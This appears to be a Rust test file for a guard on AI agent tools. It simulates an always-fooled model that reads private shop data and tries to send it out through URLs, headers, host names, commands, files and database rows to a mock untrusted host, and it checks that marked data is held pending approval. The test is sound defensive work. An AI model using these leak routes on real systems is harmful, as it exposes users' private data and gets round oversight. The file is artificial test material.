//! A model that is always fooled: it passes all that it has learnt to every tool that it calls.

use std::cell::Cell;

use proptest::collection::vec;
use proptest::prelude::*;
use proptest::sample::select;
use proptest::test_runner::{Config, TestRunner};
use serde_json::json;

use super::{GET, MARK, Office, POST, READ_FILE, READS_FILES, Tool, call, ctx_of};
use crate::shop::Shop;

const SHOP_DB: &str = r#"require db.read("data/shop.db")"#;

/// Each gives the mark to the model.
pub(crate) const READS_OF_FILES_AND_HOSTS: [Tool; 10] = [
    READ_FILE,
    ("listing", READS_FILES, r#"give list_dir("data/private")"#),
    ("search", READS_FILES, r#"give grep("data", "mark", {"glob": "orders"})"#),
    ("linked", READS_FILES, r#"give read_file("data/public/link")"#),
    ("customer", r#"require net("CRM")"#, r#"give http_get("http://CRM/customer").body"#),
    (
        "by_module",
        "require file.read(\"data/**\")\nuse \"./_shared.syn\" as shared",
        "give shared.orders()",
    ),
    ("by_callback", READS_FILES, r#"give apply(["data/private/orders"], read_file)"#),
    (
        "by_item",
        READS_FILES,
        r#"give parallel_map(read_file, ["data/public/menu", "data/private/orders"])"#,
    ),
    ("failing", READS_FILES, r#"raise read_file("data/private/orders")"#),
    (
        "denied",
        "require file.read(\"data/**\")\nrequire env(\"A\")",
        r#"give env(read_file("data/private/orders"))"#,
    ),
];

const READS_OF_SQLITE: [Tool; 2] = [
    ("query", SHOP_DB, "db_open(\"data/shop.db\")\ngive sql(\"SELECT * FROM notes\")"),
    (
        "raw_database",
        READS_FILES,
        r#"give when length(read_file_bytes("data/shop.db")) > 0 then "marked" otherwise "" "#,
    ),
];

pub(crate) const REQUESTS: [Tool; 5] = [
    GET,
    POST,
    ("in_header", GET.1, r#"give http_get("http://OUT/", {"X-Note": data}).status"#),
    (
        "in_items",
        GET.1,
        r#"give length(parallel_map(http_get, ["http://OUT/" + data, "http://OUT/b" + data]))"#,
    ),
    // Names under `.localhost` are loopback, so they lead to the same mock.
    (
        "in_host_name",
        "require net(\"marked.localhost\")\nrequire net(\"plain.localhost\")",
        r#"give http_get("http://" + data + ".localhost:PORT/").status"#,
    ),
];

const OTHER_WAYS_OUT: [Tool; 3] = [
    (
        "command",
        r#"require exec("touch")"#,
        r#"give run("touch", ["--", "out/" + data]).exit_code"#,
    ),
    ("save", r#"require file.write("out/*")"#, "append_file(\"out/file\", data)\ngive 1"),
    (
        "row",
        r#"require db("out/rows.db")"#,
        "db_open(\"out/rows.db\")\ngive sql_exec(\"INSERT INTO notes VALUES (?)\", [data]).rows_affected",
    ),
];

/// These read nothing private, and send only to where private data may go.
pub(crate) const HARMLESS: [Tool; 3] = [
    (
        "menu",
        READS_FILES,
        r#"give [grep("data/public", "rye", {"glob": "menu"}), read_file("data/public/menu")]"#,
    ),
    ("track", r#"require net("CARRIER")"#, r#"give http_get("http://CARRIER/" + data).status"#),
    ("book", r#"require net("CARRIER")"#, r#"give http_post("http://CARRIER/", data).status"#),
];

const NOTE: Tool =
    ("note", r#"require file.write("data/notes")"#, "append_file(\"data/notes\", data)\ngive 1");

/// The tools of a game, by what they do.
pub(crate) struct Game {
    pub(crate) reads: Vec<Tool>,
    pub(crate) ways_out: Vec<Tool>,
    pub(crate) harmless: Vec<Tool>,
}

impl Game {
    pub(crate) fn tools(&self) -> Vec<Tool> {
        [&*self.reads, &*self.ways_out, &*self.harmless].concat()
    }

    /// An office with the files that the tools need, and no policy yet.
    pub(crate) fn office(&self) -> Office {
        let office = Office::unapproved(&self.tools());
        office.put(
            "_shared.syn",
            "export task orders()\n    give read_file(\"data/private/orders\")\n",
        );
        office.shop.0.link(".lampson/tools/data/public/link", "../private/orders").unwrap();
        office
    }

    /// Tries each read and each way out, and then random calls by two users, each on any of the replicas.
    pub(crate) fn play(&self, replicas: &[&Shop]) {
        let longest = self.reads.len().max(self.ways_out.len());
        let pairs = self.reads.iter().cycle().zip(self.ways_out.iter().cycle()).take(longest);
        for (round, (&read, &way_out)) in pairs.enumerate() {
            let moves = [(0, read, 0), (0, way_out, 1), (1, way_out, 1)];
            self.play_round(&format!("each-{round}"), &moves, replicas);
        }

        let tool = prop_oneof![
            1 => select(self.reads.clone()),
            3 => select(self.ways_out.clone()),
            1 => select(self.harmless.clone()),
        ];
        let rounds = Cell::new(0);
        let mut runner =
            TestRunner::new(Config { cases: 12, max_shrink_iters: 20, ..Config::default() });
        let played = runner.run(&vec((0..2_usize, tool, 0..2_usize), 4..12), |moves| {
            self.play_round(
                &format!("random-{}", rounds.replace(rounds.get() + 1)),
                &moves,
                replicas,
            );
            Ok(())
        });
        played.unwrap();
    }

    /// A move is a user, a tool and a replica.
    fn play_round(&self, round: &str, moves: &[(usize, Tool, usize)], replicas: &[&Shop]) {
        let mut knows_mark = [false; 2];
        for &(user, tool, replica) in moves {
            let data = if knows_mark[user] { MARK } else { "plain" };
            let shop = replicas[replica % replicas.len()];
            let report =
                call(shop, &ctx_of(&format!("{round}-{user}")), tool.0, &json!({"data": data}));
            if self.reads.contains(&tool) {
                assert!(report.to_string().contains(MARK), "{}: {report}", tool.0);
                knows_mark[user] = true;
                continue;
            }
            let must_wait = knows_mark[user] && self.ways_out.contains(&tool);
            assert_eq!(
                report["status"],
                if must_wait { "pending" } else { "done" },
                "{}: {report}",
                tool.0
            );
        }
    }
}

/// Asserts that the host which is not trusted has been sent plain data, and none that is marked.
pub(crate) fn assert_only_plain_requests(office: &Office) {
    let received = format!("{:?}", office.outside.received(""));
    assert!(received.contains("plain") && !received.contains(MARK), "{received}");
}

#[test]
#[expect(clippy::disallowed_types, reason = "it makes the databases that the tools open")]
fn no_marked_byte_leaves_without_a_commit_and_nothing_else_is_held() {
    let game = Game {
        reads: [&READS_OF_FILES_AND_HOSTS[..], &READS_OF_SQLITE].concat(),
        ways_out: [&REQUESTS[..], &OTHER_WAYS_OUT].concat(),
        harmless: [&HARMLESS[..], &[NOTE]].concat(),
    };
    let office = game.office();
    for (path, text) in [("data/shop.db", MARK), ("out/rows.db", "")] {
        let database =
            rusqlite::Connection::open(office.shop.0.path().join(".lampson/tools").join(path));
        let script = format!("CREATE TABLE notes (text); INSERT INTO notes VALUES ('{text}')");
        database.unwrap().execute_batch(&script).unwrap();
    }
    office.approve_policy(&format!("unattended = TOOLS{}", super::GUARD), &game.tools());

    game.play(&[&office.shop]);

    assert_only_plain_requests(&office);
    let outside = office
        .shop
        .0
        .shell("cd .lampson/tools/out; ls; grep -aoE 'plain|marked' *")
        .unwrap()
        .stdout;
    for line in ["plain", "file:plain", "rows.db:plain"] {
        assert!(outside.lines().any(|found| found == line), "{outside}");
    }
    assert!(!outside.contains(MARK) && !outside.contains("journal"), "{outside}");
}
